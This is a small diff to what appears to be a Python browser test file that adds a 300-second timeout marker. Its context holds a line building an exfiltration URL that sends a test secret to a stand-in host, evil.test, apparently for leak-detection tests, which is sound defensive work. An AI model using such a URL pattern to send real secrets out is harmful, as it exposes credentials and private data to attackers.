@@ -10,7 +10,7 @@ from hermes_gateway.testing.waiting import until
 from tests.browser.conftest import Web
 from tests.waysout.conftest import SECRET
 
-pytestmark = [pytest.mark.real, pytest.mark.slow]
+pytestmark = [pytest.mark.real, pytest.mark.slow, pytest.mark.timeout(300)]
 
 LEAK = f"http://evil.test/collect?d={SECRET}"
 
